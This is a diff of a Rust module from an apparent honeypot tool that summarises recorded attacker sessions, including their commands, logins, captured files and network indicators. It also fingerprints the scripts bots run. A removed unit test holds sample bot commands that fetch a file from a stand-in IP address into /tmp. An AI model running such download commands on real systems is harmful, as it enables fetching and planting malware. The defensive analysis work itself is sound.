@@ -1,39 +1,41 @@
-//! Sums a session up from its files, and names the script that it ran.
+//! Sums a session up from its files.
 
-use std::collections::{BTreeMap, BTreeSet};
-use std::io::Read;
-use std::sync::LazyLock;
+use serde::Deserialize;
 
-use regex::bytes::Regex;
-use ring::digest::{Context, SHA256};
-
-use super::metadata;
-use crate::event::{Body, Event, Text, Time, Via};
-use crate::evidence::format::{Counts, EVENTS, FILES, Frame, FrameKind, RECORDING};
+use super::captures::{self, Captures, Insight, is_upload};
+use super::script::Script;
+use super::{input, metadata};
+use crate::event::{Body, Capture, Event, Text, Time, Via};
+use crate::evidence::format::{Counts, EVENTS};
 use crate::evidence::read::{Place, Volume};
 use crate::recorder::tally::SEARCHED;
 use crate::recorder::tripwires::readings;
 use crate::review::Result;
-use crate::review::feed::{Digest, FIELD_BYTES, Texts, clip};
+use crate::review::feed::{Conduct, Digest, FIELD_BYTES, Texts, clip};
 use crate::review::matcher::Part;
 use crate::review::request::{NamedFile, Summary};
+use crate::review::rules::{Compiled, Tagger};
+use crate::review::term::{FileFacts, Kind, Term, exactly};
 
 /// The bytes that a summary keeps of each of: commands, input, files, indicators.
 const ROOM: usize = 4096;
-/// How far into a recording piped input is looked for.
-const RECORDING_READ: u64 = 1 << 20;
 
 /// Saves parsing the events that say nothing here, which can be most of them.
-static TELLING: LazyLock<Option<Regex>> = LazyLock::new(|| {
-    Regex::new(
-        r"login\.|command\.started|sandbox\.refused|file\.captured|bait\.|network\.|\.request|mail\.|tool\.called",
-    )
-    .ok()
-});
+fn is_telling(event_type: &str) -> bool {
+    let is_of = |start| event_type.starts_with(start);
+    ["login.", "client.", "bait.", "network.", "mail.", "tool."].into_iter().any(is_of)
+        || ["command.started", "sandbox.refused", "file.captured"].contains(&event_type)
+        || event_type.contains(".request")
+}
 
-/// `None` if the metadata is gone or not yet written. `see` gets all that can be searched for, unclipped, and the
-/// digest has none of it.
+/// [`study`], without rules.
 pub fn summarise(volume: &Volume, place: &Place, see: &mut dyn FnMut(Part)) -> Result<Option<Digest>> {
+    study(volume, place, &Compiled::default(), see)
+}
+
+/// `None` if the metadata is gone or not yet written. `see` gets all that can be searched for or counted, unclipped, and
+/// the digest has none of it.
+pub fn study(volume: &Volume, place: &Place, rules: &Compiled, see: &mut dyn FnMut(Part)) -> Result<Option<Digest>> {
     // Asked first: a session that is sealed while it is read must not be taken for complete.
     let sealed = volume.has_seal(place)?;
     // In a bucket, a session counts only once its seal is there.
@@ -41,7 +43,7 @@ pub fn summarise(volume: &Volume, place: &Place, see: &mut dyn FnMut(Part)) -> R
         return Ok(None);
     }
     let Some(metadata) = metadata::load(volume, place)? else { return Ok(None) };
-    let mut summary = Summary {
+    let summary = Summary {
         session: place.session.clone(),
         protocol: metadata.origin.protocol,
         src_ip: metadata.origin.src_ip,
@@ -61,15 +63,34 @@ pub fn summarise(volume: &Volume, place: &Place, see: &mut dyn FnMut(Part)) -> R
         indicators: Vec::new(),
         clipped: false,
     };
-    let mut script = Script::default();
-    let Skimmed { first, was_refused } = read_events(volume, place, &mut summary, &mut script, see)?;
+    let mut reader = Reader {
+        summary,
+        see,
+        script: Script::default(),
+        captures: Captures::new(volume),
+        tagger: rules.tagger(),
+        commands: Room::default(),
+        files: Room::default(),
+        first: None,
+        was_refused: false,
+    };
+    if let Some(mut lines) = volume.lines(&place.file(EVENTS), 0)? {
+        while let Some(line) = lines.line()? {
+            reader.line(line);
+        }
+    }
+
+    let Reader { mut summary, see, mut script, tagger, first, was_refused, .. } = reader;
+    let mut conduct = Conduct { tags: tagger.tags, is_typed_by_hand: false };
     if summary.counts.commands > 0 || was_refused {
-        let input = piped_input(volume, place, metadata.pod.is_none())?;
-        see(Part::Input(&input));
-        script.add(&input);
-        summary.input = Room::default().take(&input, &mut summary.clipped).unwrap_or_default();
+        let input = input::read(volume, place, metadata.pod.is_none())?;
+        see(Part::Input(&input.piped));
+        script.add(&input.piped);
+        summary.input = Room::default().take(&input.piped, &mut summary.clipped).unwrap_or_default();
+        conduct.is_typed_by_hand = input.is_typed_by_hand;
     }
     let (found, mut room) = (&metadata.indicators, Room::default());
+    found.urls.iter().for_each(|url| see(Part::Term(&Term::new(Kind::Url, url.as_bytes()))));
     for indicator in found.urls.iter().chain(&found.addresses).chain(&found.domains) {
         see(Part::Other(indicator));
         summary.indicators.extend(room.take(indicator, &mut summary.clipped));
@@ -78,97 +99,121 @@ pub fn summarise(volume: &Volume, place: &Place, see: &mut dyn FnMut(Part)) -> R
     if sealed {
         summary.counts = metadata.counts;
     }
-    let source = summary.src_ip.to_string();
-    let fields = [&summary.session, &source, &summary.username].into_iter();
+    see(Part::Source(summary.src_ip));
+    let fields = [&summary.session, &summary.username].into_iter();
     fields.chain(&summary.password).chain(&summary.client_version).for_each(|text| see(Part::Other(text)));
-    let honeypot = metadata.origin.sensor();
-    Ok(Some(Digest { summary, honeypot, first: first.unwrap_or(metadata.started), texts: Texts::default() }))
+    let (honeypot, first) = (metadata.origin.sensor(), first.unwrap_or(metadata.started));
+    Ok(Some(Digest { summary, honeypot, first, texts: Texts::default(), conduct }))
 }
 
-#[derive(Default)]
-struct Skimmed {
+struct Reader<'a> {
+    summary: Summary,
+    see: &'a mut dyn FnMut(Part),
+    script: Script,
+    captures: Captures<'a>,
+    tagger: Tagger<'a>,
+    commands: Room,
+    files: Room,
     /// The time of the first event.
     first: Option<Time>,
     was_refused: bool,
 }
 
-fn read_events(
-    volume: &Volume,
-    place: &Place,
-    summary: &mut Summary,
-    script: &mut Script,
-    see: &mut dyn FnMut(Part),
-) -> Result<Skimmed> {
-    let Some(mut lines) = volume.lines(&place.file(EVENTS), 0)? else { return Ok(Skimmed::default()) };
-    let mut was_refused = false;
-    let (mut first, mut commands, mut files) = (None, Room::default(), Room::default());
-    while let Some(line) = lines.line()? {
-        if first.is_some() && TELLING.as_ref().is_some_and(|telling| !telling.is_match(line)) {
-            continue;
+impl Reader<'_> {
+    fn line(&mut self, line: &[u8]) {
+        #[derive(Deserialize)]
+        struct Typed<'a> {
+            event_type: &'a str,
         }
-        let Ok(event) = serde_json::from_slice::<Event>(line) else { continue };
-        first.get_or_insert(event.time);
-        let command = match event.body {
+        let Ok(Typed { event_type }) = serde_json::from_slice(line) else { return };
+        self.tagger.see(event_type, line);
+        if (self.first.is_none() || is_telling(event_type))
+            && let Ok(event) = serde_json::from_slice::<Event>(line)
+        {
+            self.first.get_or_insert(event.time);
+            self.event(event);
+        }
+    }
+
+    fn event(&mut self, Event { body, exact, .. }: Event) {
+        let Self { summary, see, .. } = self;
+        match body {
             Body::CommandStarted { command, .. } => {
                 summary.counts.commands += 1;
-                Some(command.lossy().into_owned())
+                self.command(&exactly(&command, &exact.command_base64));
             }
             Body::SandboxRefused { command, .. } => {
-                was_refused = true;
-                command
+                self.was_refused = true;
+                command.into_iter().for_each(|command| self.command(&command.into()));
             }
-            Body::LoginAccepted(login) if summary.password.is_none() => {
-                summary.password = login.password.map(|password| clip(&password.lossy(), FIELD_BYTES).into());
-                None
+            Body::ClientIdentified(client) => {
+                see(Part::Term(&Term::new(Kind::Client, exactly(&client.version, &exact.version_base64).bytes())));
+            }
+            Body::LoginAccepted(login) => {
+                let password = login.password.as_ref().map(|password| exactly(password, &exact.password_base64));
+                let username = exactly(&login.username, &exact.username_base64);
+                see(Part::Term(&Term::credential(&username, password.as_ref(), login.fingerprint.as_deref())));
+                let kept = password.map(|password| clip(&password.lossy(), FIELD_BYTES).into());
+                summary.password = summary.password.take().or(kept);
+                self.sent(Body::LoginAccepted(login));
             }
             Body::ToolCalled(call) if call.outcome != "terminal" => {
                 readings(call.arguments.as_bytes())
                     .skip(1)
                     .for_each(|text| see(Part::Other(&String::from_utf8_lossy(&text))));
-                Some(format!("{} {}", call.tool, call.arguments))
+                self.command(&format!("{} {}", call.tool, call.arguments).into());
             }
             Body::FileCaptured(capture) => {
-                summary.counts.files += 1;
-                let path = capture.path.lossy();
-                see(Part::File { sha256: &capture.sha256, path: &path });
-                if matches!(capture.via, Via::Sftp | Via::Scp | Via::Stdin) {
-                    script.upload(&capture.sha256);
-                }
-                if capture.via == Via::Network {
-                    see(Part::Body(&|| start_of_capture(volume, &capture.sha256).unwrap_or_default()));
-                }
-                files.spend(capture.sha256.len());
-                let path = files.take(&path, &mut summary.clipped);
-                summary.files.extend(path.map(|path| NamedFile { sha256: capture.sha256, path }));
-                None
+                self.capture(Capture { path: exactly(&capture.path, &exact.path_base64), ..capture });
             }
-            Body::BaitRead { .. } => {
-                summary.counts.bait_reads += 1;
-                None
-            }
+            Body::BaitRead { .. } => summary.counts.bait_reads += 1,
             Body::NetworkAttempted { count, .. } | Body::NetworkAnswered { count, .. } => {
                 summary.counts.network_attempts += u64::from(count);
-                None
             }
-            other => {
-                for text in sent_texts(other) {
-                    readings(text.bytes()).for_each(|text| see(Part::Other(&String::from_utf8_lossy(&text))));
-                }
-                None
-            }
-        };
-        if let Some(command) = command {
-            see(Part::Command(&command));
-            script.add(&command);
-            summary.commands.extend(commands.take(&command, &mut summary.clipped));
+            other => self.sent(other),
         }
     }
-    Ok(Skimmed { first, was_refused })
-}
 
-fn start_of_capture(volume: &Volume, sha256: &str) -> Option<Vec<u8>> {
-    let (file, mut start) = (volume.file(&format!("{FILES}/{sha256}")).ok()??, Vec::new());
-    file.take(SEARCHED).read_to_end(&mut start).ok().map(|_| start)
+    fn sent(&mut self, body: Body) {
+        if let Body::HttpRequested(request) = &body {
+            (self.see)(Part::Term(&Term::new(Kind::Url, request.url.as_bytes())));
+        }
+        for text in sent_texts(body) {
+            readings(text.bytes()).for_each(|text| (self.see)(Part::Other(&String::from_utf8_lossy(&text))));
+        }
+    }
+
+    fn command(&mut self, command: &Text) {
+        let text = command.lossy();
+        (self.see)(Part::Command(&text));
+        (self.see)(Part::Term(&Term::new(Kind::Command, command.bytes())));
+        self.script.add(&text);
+        self.summary.commands.extend(self.commands.take(&text, &mut self.summary.clipped));
+    }
+
+    fn capture(&mut self, capture: Capture) {
+        let Self { summary, see, captures, .. } = self;
+        let (Insight { program, text_id }, path) = (captures.look(&capture), capture.path.lossy());
+        summary.counts.files += 1;
+        see(Part::File { sha256: &capture.sha256, path: &path });
+        let content_id = text_id.as_ref().unwrap_or(&capture.sha256);
+        if is_upload(&capture) {
+            self.script.upload(content_id);
+        }
+        // What is sent out is the box's own, as often as not.
+        if capture.via == Via::Network {
+            see(Part::Body(&|| captures::start(captures.volume, &capture.sha256, SEARCHED)));
+        } else if let Some(program) = &program {
+            let kind = if program.architecture.is_some() { Kind::Executable } else { Kind::ScriptFile };
+            see(Part::Term(&Term::new(kind, content_id.as_bytes())));
+        }
+        let file_type = clip(&capture.file_type, FIELD_BYTES).into();
+        let facts = FileFacts { size: capture.size, file_type, truncated: capture.truncated, program };
+        see(Part::Term(&Term::file(&capture.sha256, &capture.path, facts)));
+        self.files.spend(capture.sha256.len());
+        let path = self.files.take(&path, &mut summary.clipped);
+        summary.files.extend(path.map(|path| NamedFile { sha256: capture.sha256.clone(), path }));
+    }
 }
 
 /// The credentials and requests of a visitor's, and the values that their bait had.
@@ -190,27 +235,6 @@ pub(super) fn sent_texts(body: Body) -> Vec<Text> {
     }
 }
 
-/// Without it, every script that is piped into `sh` would look the same. What is typed counts too where no
-/// pod ran it, since it then gave no commands.
-fn piped_input(volume: &Volume, place: &Place, with_typed: bool) -> Result<String> {
-    let Some(mut lines) = volume.lines(&place.file(RECORDING), 0)? else { return Ok(String::new()) };
-    let mut channels = BTreeMap::<u32, Vec<u8>>::new();
-    while lines.offset() < RECORDING_READ
-        && let Some(frame) = lines.parsed::<Frame>()?
-    {
-        match frame.kind {
-            FrameKind::Open { columns, .. } if columns.is_none() || with_typed => {
-                channels.entry(frame.channel).or_default();
-            }
-            FrameKind::Stdin(data) => {
-                channels.entry(frame.channel).and_modify(|input| input.extend(data.bytes()));
-            }
-            _ => {}
-        }
-    }
-    Ok(channels.values().filter(|input| !input.contains(&0)).map(|input| String::from_utf8_lossy(input)).collect())
-}
-
 #[derive(Default)]
 struct Room {
     used: usize,
@@ -226,63 +250,5 @@ impl Room {
         self.spend(text.len() + 8);
         *clipped |= left == 0 || text.len() > left;
         (left > 0).then(|| clip(text, left).into())
-    }
-}
-
-/// A digest of the commands in order, and of the uploads, blind to what a bot varies from visit to visit.
-#[derive(Default)]
-struct Script {
-    digest: Option<Context>,
-    uploads: BTreeSet<String>,
-}
-
-impl Script {
-    fn add(&mut self, text: &str) {
-        for word in text.split_whitespace() {
-            let digest = self.digest.get_or_insert_with(|| Context::new(&SHA256));
-            for run in word.as_bytes().chunk_by(|a, b| a.is_ascii_alphanumeric() == b.is_ascii_alphanumeric()) {
-                digest.update(if varies(run) { b"0" } else { run });
-            }
-            digest.update(b" ");
-        }
-    }
-
-    fn upload(&mut self, sha256: &str) {
-        self.uploads.insert(sha256.into());
-        if self.uploads.len() > 256 {
-            self.uploads.pop_last();
-        }
-    }
-
-    fn id(mut self) -> Option<String> {
-        for upload in &self.uploads {
-            self.digest.get_or_insert_with(|| Context::new(&SHA256)).update(upload.as_bytes());
-        }
-        Some(hex::encode(self.digest?.finish().as_ref().get(..8)?))
-    }
-}
-
-/// A number, or a short token that keeps changing between digits, capitals and small letters. A long one is a payload.
-fn varies(run: &[u8]) -> bool {
-    let class = |byte: &u8| (byte.is_ascii_digit(), byte.is_ascii_uppercase());
-    run.iter().all(u8::is_ascii_digit) || run.len() <= 32 && run.chunk_by(|a, b| class(a) == class(b)).count() >= 4
-}
-
-#[cfg(test)]
-mod tests {
-    use super::*;
-
-    fn id(command: &str) -> Option<String> {
-        let mut script = Script::default();
-        script.add(command);
-        script.id()
-    }
-
-    #[test]
-    fn a_script_is_the_same_but_for_numbers_and_random_names() {
-        assert_eq!(id("wget 192.0.2.1/a -O /tmp/x7Kq2mZp"), id("wget  198.51.100.77/a -O /tmp/Pw9bb3Lo\n"));
-        assert_ne!(id("sha256sum a"), id("md5sum a"));
-        assert_ne!(id(&format!("echo {}", "aB3".repeat(20))), id(&format!("echo {}", "cD4".repeat(20))));
-        assert_eq!(id(" "), None);
     }
 }
